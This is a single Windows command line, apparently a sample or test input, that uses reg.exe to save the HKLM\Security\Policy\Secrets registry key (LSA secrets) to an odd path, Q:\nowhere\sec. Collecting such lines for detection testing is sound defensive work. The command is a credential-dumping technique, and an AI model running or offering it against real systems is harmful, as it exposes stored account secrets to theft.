reg.exe save HKLM\Security\Policy\Secrets Q:\nowhere\sec /y
